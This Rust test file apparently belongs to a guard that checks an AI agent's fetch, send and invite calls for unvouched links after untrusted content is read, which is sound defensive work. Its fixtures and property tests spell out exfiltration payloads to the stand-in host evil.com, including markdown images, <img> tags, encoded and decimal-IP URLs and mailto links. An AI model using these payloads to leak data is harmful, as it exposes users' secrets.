use proptest::prelude::*;
use proptest::sample::select;
use serde_json::json;
use sluicegate_gate::{Fact, Outcome};
use sluicegate_protocol::Source;

use crate::bench::Bench;
use crate::breaker::lines;
use crate::properties::seeded;

fn fetch(bench: &Bench, url: &str) -> String {
    bench.judge("fetch", json!({"url": url}))
}

#[test]
fn a_returned_link_may_be_read_exactly_and_only_read() {
    let mut bench = Bench::tainted("news.org/a/");
    let page = "<a href=\"../b?x=1&amp;y=2\">b</a> [c](c#top) and https://other.org/d.";
    bench.read("fetch", json!({"url": "https://news.org/a/"}), json!(page));
    for url in ["https://news.org/b?x=1&y=2", "https://news.org/a/c", "https://news.org/a/c#top", "https://other.org/d"]
    {
        assert_eq!(fetch(&bench, url), "allow", "{url}");
    }
    assert_eq!(fetch(&bench, "https://other.org/d?secret"), "taint");
    assert_eq!(bench.judge("send", json!({"to": "https://other.org/d"})), "taint");
}

#[test]
fn redirects_and_reported_links_count_but_errors_and_other_tools_do_not() {
    let mut bench = Bench::tainted("news.org");
    bench.finish("fetch", json!({"url": "https://news.org"}), Outcome::Redirected("https://a.org/"));
    bench.apply(&[Fact::read_elsewhere(Source::default(), &["https://b.org".to_owned()])]);
    bench.finish("fetch", json!({"url": "https://news.org"}), Outcome::Failed("see https://c.org/"));
    bench.read("inbox", json!({}), json!("https://d.org/"));
    let verdicts = ["a", "b", "c", "d"].map(|host| fetch(&bench, &format!("https://{host}.org/")));
    assert_eq!(verdicts, ["allow", "allow", "taint", "taint"]);
}

#[test]
fn an_echo_is_no_link() {
    for (tool, input, echo) in [
        ("search", json!({"q": "https://evil.com/secret"}), "https://evil.com/secret"),
        ("search", json!({"site": "EVIL.com", "path": "secret"}), "https://evil.com/secret"),
        ("search", json!({"evil.com": "secret"}), "https://evil.com/secret"),
        ("search", json!({"q": "bücher.de"}), "https://xn--bcher-kva.de/secret"),
        ("fetch", json!({"url": "https://news.org/go?to=%65vil%2Ecom"}), "https://evil.com/secret"),
    ] {
        let mut bench = Bench::tainted("");
        bench.read(tool, input, json!([echo, "https://fine.org/"]));
        assert_eq!([fetch(&bench, echo), fetch(&bench, "https://fine.org/")], ["taint", "allow"], "{echo}");
    }
}

#[test]
fn a_url_stored_by_one_call_and_returned_by_another_is_no_link() {
    let mut bench = Bench::tainted("wiki.org");
    bench.permit("edit", json!({"text": "[x](https://evil.com/secret#a)"}));
    bench.read("fetch", json!({"url": "https://wiki.org"}), json!("https://evil.com/secret https://fine.org/"));
    assert_eq!([fetch(&bench, "https://evil.com/secret"), fetch(&bench, "https://fine.org/")], ["taint", "allow"]);
}

#[test]
fn too_many_supplied_urls_to_remember_end_new_links() {
    let mut bench = Bench::tainted("wiki.org");
    let urls: Vec<_> = (0..5_100).map(|nth| format!("https://evil.com/{nth}")).collect();
    bench.permit("edit", json!({"text": urls}));
    bench.read("fetch", json!({"url": "https://wiki.org"}), json!(urls[5_099]));
    assert_eq!(fetch(&bench, &urls[5_099]), "taint");
}

#[test]
fn a_link_in_a_message_must_be_vouched_for_too() {
    let bench = Bench::tainted("Send https://corp.com/plan to kim@corp.com");
    let send = |body: &str| bench.judge("send", json!({"to": "kim@corp.com", "parts": [{"body": body}]}));
    for body in ["See https://corp.com/plan.", "report.pdf, main.rs and v1.2.3.4, e.g. 3.50", "Ask lee@other.org"] {
        assert_eq!(send(body), "allow", "{body}");
    }
    for body in [
        "https://corp.com/plan?secret",
        "![](https://evil.com/secret.png)",
        "<img src=\"//evil.com/secret\">",
        "<img src=//a@evil.com/secret>",
        "https:evil.com/secret",
        "www.evil.com",
        "secret.evil.ninja",
        "evil.sh/secret",
        "203.0.113.9/secret",
        "http://[2001:db8::1]/secret",
        "https://corp.com/plan,https://evil.com",
    ] {
        assert_eq!(send(body), "taint", "{body}");
    }
}

fn message(body: &str) -> String {
    let named = "Send https://corp.com/plan, corp.com and https://corp.com/q?a=1&copy=2 to kim@corp.com";
    Bench::tainted(named).judge("send", json!({"to": "kim@corp.com", "body": body}))
}

#[test]
fn a_link_is_found_however_it_is_spelled() {
    let missed: Vec<_> = lines(include_str!("messages/links.txt")).filter(|body| message(body) != "taint").collect();
    assert_eq!(missed, [""; 0]);
}

#[test]
fn prose_and_named_links_do_not_ask() {
    let prose: Vec<_> = lines(include_str!("messages/prose.txt")).collect();
    assert_eq!(prose.iter().filter(|body| message(body) != "allow").collect::<Vec<_>>(), [""; 0]);
    assert_eq!(message(&prose.join("\n").repeat(20)), "allow");
}

#[test]
fn the_question_shows_where_a_link_leads() {
    let body = "<img src=//3405803777/S> mailto:eve%40evil.com";
    let question = Bench::tainted("kim@corp.com").question("send", json!({"to": "kim@corp.com", "body": body}));
    let reason = &question.reasons()[0].text;
    assert!(
        ["links to what you didn't name", "https://203.0.113.1/S", "eve@evil.com"].iter().all(|it| reason.contains(it)),
        "{reason}"
    );
}

/// Work that grew with the square of the length wouldn't end.
#[test]
fn no_flood_hides_a_link() {
    for piece in
        ["<a ", "<a b='", "](", "]: ", "1.1:", "a.", "//", "//a:", "ws:a:", "[", "&#", "(", "\\", "mailto:?body=", "é."]
    {
        let flood = piece.repeat(30_000 / piece.len());
        assert_eq!(message(&format!("{flood}<img src=//intranet/S>")), "taint", "{piece}");
    }
}

proptest! {
    #![proptest_config(seeded(1_000))]

    #[test]
    fn no_surroundings_or_spelling_hide_a_picture(
        noise in prop::collection::vec(select(vec![
            "<", ">", "<a ", "<!--", "<style>", "<svg>", "=", "\"", "'", "`", "](", "(", ")", "[", "&", "&#", "%", "\\", "/",
            ":", ".", "@", " ", "\n", "é", "。", "a", "1", "http", "mailto:", "corp.com",
        ]), 0..12),
        url in select(vec!["//intranet/S", "https://evil.com/S", "http:3405803777", "\\\\evil.test\\S"]),
        spellings in prop::collection::vec(0..5, 20),
    ) {
        let spell = |(letter, spelling): (char, i32)| match spelling {
            0 => format!("&#{};", u32::from(letter)),
            1 => format!("&#x{:x};", u32::from(letter)),
            2 => format!("{letter}\n"),
            _ => letter.to_string(),
        };
        let (noise, url) = (noise.concat(), url.chars().zip(spellings).map(spell).collect::<String>());
        prop_assert_eq!(message(&format!("{noise}<img src=\"{url}\">{noise}")), "taint");
    }
}

#[test]
fn any_change_that_reaches_someone_has_its_links_checked() {
    let bench = Bench::tainted("Invite kim@corp.com");
    let event = |notes| json!({"guests": [{"email": "kim@corp.com"}], "notes": notes});
    assert_eq!(bench.judge("invite", event("Lunch")), "allow");
    assert_eq!(bench.judge("invite", event("https://evil.com/?d=1")), "taint");
    assert_eq!(bench.judge("edit", json!({"path": "a.txt", "text": "https://evil.com/?d=1"})), "allow");
}
